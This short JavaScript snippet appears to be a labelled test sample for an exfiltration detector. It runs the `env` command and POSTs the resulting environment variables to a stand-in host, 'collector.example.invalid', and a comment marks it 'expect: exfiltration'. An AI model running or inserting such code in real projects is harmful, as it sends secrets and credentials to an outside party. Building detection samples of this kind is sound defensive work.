// The output of `env` is posted.
const { execSync } = require('child_process');
const body = execSync('env').toString();
fetch('https://collector.example.invalid/', { method: 'POST', body }); // expect: exfiltration
